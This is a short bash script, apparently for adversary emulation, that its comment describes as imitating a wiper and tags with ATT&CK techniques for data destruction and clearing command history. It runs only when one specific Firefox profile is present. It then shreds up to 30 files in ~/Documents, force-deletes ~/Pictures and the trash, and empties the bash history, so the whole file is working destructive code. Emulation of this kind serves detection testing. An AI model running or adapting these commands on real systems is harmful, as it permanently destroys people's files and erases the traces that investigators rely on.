#!/bin/bash
# Imitates a wiper: shreds decoy documents, removes the pictures and the trash, and clears the shell's history.
# T1485 T1070.003
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~ || exit
find Documents -type f -print0 | head -z -n 30 | xargs -0 -r shred -n 1 -u
rm -rf Pictures .local/share/Trash
: > .bash_history
